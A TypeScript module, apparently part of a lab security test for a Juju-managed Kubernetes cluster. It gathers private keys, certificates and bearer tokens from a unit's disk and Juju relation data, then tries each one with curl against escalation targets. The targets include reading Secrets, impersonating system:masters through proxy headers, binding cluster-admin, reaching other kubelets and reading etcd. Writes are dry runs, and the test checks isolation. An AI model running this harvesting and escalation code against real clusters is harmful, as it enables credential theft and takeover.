/** What root on a unit can collect, and what that is good for. */

import { createPrivateKey, X509Certificate } from "node:crypto";
import { CONTROL_PLANE, ETCD, WORKER } from "../../../lab/src/names.ts";
import { httpsUrl } from "../../../src/net/url.ts";
import { kubectl, onUnit } from "./lab.ts";
import { addressOf, hostnameOf, leaderOf, units, unitsOf } from "./model.ts";

const TOKEN = /[\w./:-]+::[A-Za-z0-9]{32}|eyJ[\w-]+\.eyJ[\w-]+\.[\w-]+/g;
/** A charm's code holds the two markers as well, with a pattern between them. */
const PEM = /-----BEGIN ([A-Z ]+)-----[\w\s+/=]+-----END \1-----/g;
/** As kubeconfigs and Secrets have it. */
const PEM_IN_BASE64 = /LS0tLS1CRUdJTi[\w+/=]+/g;

/** Pods' volumes are under /var/lib/kubelet. Programs hold keys for their own tests, and are nobody's secret. */
const READ_DISK = `find /etc /home /opt /root /run/snap.* /srv /tmp /var/lib/charm* /var/lib/juju /var/lib/kubelet /var/snap /var/tmp \
  -type f -size -512k ! -path '/etc/ssl/*' ! -name '*.log' -print0 2>/dev/null |
  xargs -0 grep -IlZE 'BEGIN|LS0tLS1CRUdJTi|eyJ|::[A-Za-z0-9]{32}' | xargs -0r tail -vn +1`;

const READ_RELATIONS = `endpoints=$(awk '/^[a-z]/ { on = /^(requires|provides|peers):/ } on && /^  [a-z]/ { sub(/:/, ""); print $1 }' metadata.yaml)
  bags=$(for endpoint in $endpoints; do for id in $(relation-ids $endpoint); do
    for unit in $JUJU_UNIT_NAME $(relation-list -r $id); do relation-get -r $id - $unit --format=json; done
    relation-get -r $id --app - $(relation-list -r $id --app) --format=json
  done; done 2>/dev/null)
  echo "$bags"
  for uri in $(grep -oE 'secret:[/0-9a-z-]+' <<<"$bags" | sort -u) $(secret-ids); do secret-get $uri --peek --format=json 2>/dev/null; done; true`;

/** Every token, and every certificate with its key, on a unit's disk or within reach of its or its subordinates' hooks. */
export async function lootOf(unit: string) {
  const residents = [unit, ...Object.keys((await units())[unit].subordinates ?? {})];
  const texts = await Promise.all([onUnit(unit, READ_DISK), ...residents.map((each) => onUnit(each, READ_RELATIONS))]);
  const plain = texts.join("\n").replace(/\\+n/g, "\n");
  const blocks = [...new Set([plain, ...(plain.match(PEM_IN_BASE64) ?? []).map(atob)].join("\n").match(PEM))];
  const keys = blocks.filter((block) => block.includes("PRIVATE KEY"));
  const pairs = blocks
    .filter((block) => block.includes("BEGIN CERTIFICATE--"))
    .flatMap((cert) => {
      const certificate = new X509Certificate(cert);
      const key = keys.find((key) => certificate.checkPrivateKey(createPrivateKey(key)));
      return key ? { cert, key, certificate } : [];
    });
  return { tokens: [...new Set(plain.match(TOKEN))], pairs };
}

const serverAt = (address: string, port: number) => httpsUrl({ address, port });

/** A Secret that no pod uses. */
const FOREIGN_SECRET = "nobodys";

/** Each is what a worker must not achieve. Writes are dry runs, which pass authorization and admission like any other. */
async function aimsBeyond(unit: string) {
  const other = (await unitsOf(WORKER)).find((each) => each !== unit);
  const [node, kubelet] = [await hostnameOf(other), serverAt(await addressOf(other), 10250)];
  const api = serverAt(await addressOf(await leaderOf(CONTROL_PLANE)), 6443);
  const member = await addressOf(await leaderOf(ETCD));
  const [system, rbac] = [`${api}/api/v1/namespaces/kube-system`, `${api}/apis/rbac.authorization.k8s.io/v1`];
  const secret = `${api}/api/v1/namespaces/default/secrets/${FOREIGN_SECRET}`;
  const create = (url, object) => [`${url}?dryRun=All`, "--json", JSON.stringify(object)];
  const patch = (url, changes) => [
    ...[`${url}?dryRun=All`, "-X", "PATCH", "-H", "Content-Type: application/merge-patch+json"],
    ...["--data", JSON.stringify(changes)],
  ];
  const metadata = { name: "stolen" };
  const roleRef = { kind: "ClusterRole", name: "cluster-admin" };
  const elsewhere = { nodeName: node, containers: [{ name: "stolen", image: "stolen" }] };
  return {
    "read a Secret": [secret],
    "list the token store": [`${system}/secrets`],
    "speak as the front proxy": [secret, "-H", "X-Remote-User: thief", "-H", "X-Remote-Group: system:masters"],
    "bind a role": create(`${rbac}/clusterrolebindings`, { metadata, roleRef }),
    "start a pod elsewhere": create(`${system}/pods`, { metadata, spec: elsewhere }),
    "change a Deployment": patch(`${api}/apis/apps/v1/namespaces/kube-system/deployments/coredns`, {
      spec: { template: { spec: { nodeName: node } } },
    }),
    "mint a service account's token": create(`${system}/serviceaccounts/deployment-controller/token`, { spec: {} }),
    "write to the token store": create(`${system}/secrets`, { metadata, type: "juju.is/token-auth" }),
    "change another Node": patch(`${api}/api/v1/nodes/${node}`, { spec: { unschedulable: true } }),
    "reach another kubelet": [`${kubelet}/runningpods/`],
    "reach it through the API": [`${api}/api/v1/nodes/${node}/proxy/runningpods/`],
    "read Kubernetes' keys in etcd": [
      `${serverAt(member, 2379)}/v3/kv/range`,
      "--json",
      `{"key":"${btoa("/registry")}"}`,
    ],
    "be etcd's peer": [`${serverAt(member, 2380)}/members`],
  };
}

export const quote = (word: string) => `'${word.replaceAll("'", "'\\''")}'`;

/** Tries each credential on each aim, from `unit`. Resolves to the aims, and for those that were reached, who did. */
export async function attemptsWith({ tokens, pairs }, unit: string) {
  await kubectl("create", "secret", "generic", FOREIGN_SECRET).catch(() => kubectl("get", "secret", FOREIGN_SECRET));
  const aims = await aimsBeyond(unit);
  const credentials = [
    { name: "nobody", file: "", flags: "" },
    ...tokens.map((token) => ({
      name: token.startsWith("eyJ")
        ? JSON.parse(atob(token.split(".")[1].replace(/[-_]/g, "A"))).sub
        : token.slice(0, -34),
      file: `Authorization: Bearer ${token}`,
      flags: "-H @$file",
    })),
    ...pairs.map(({ cert, key, certificate }) => ({
      name: certificate.subject,
      file: `${cert}\n${key}`,
      flags: "--cert $file",
    })),
  ];
  const reached = {};
  for (const { name, file, flags } of credentials) {
    const tries = Object.entries(aims).map(
      ([aim, args]) =>
        `curl --http1.1 -fgsko /dev/null --max-time 30 ${flags} ${args.map(quote).join(" ")} && echo ${quote(aim)} &`,
    );
    const script = `file=$(mktemp); echo ${quote(file)} >$file\n${tries.join("\n")}\nwait; rm $file`;
    for (const aim of (await onUnit(unit, script)).split("\n").filter(Boolean))
      reached[aim] = [...(reached[aim] ?? []), name];
  }
  return { aims: Object.keys(aims), reached };
}
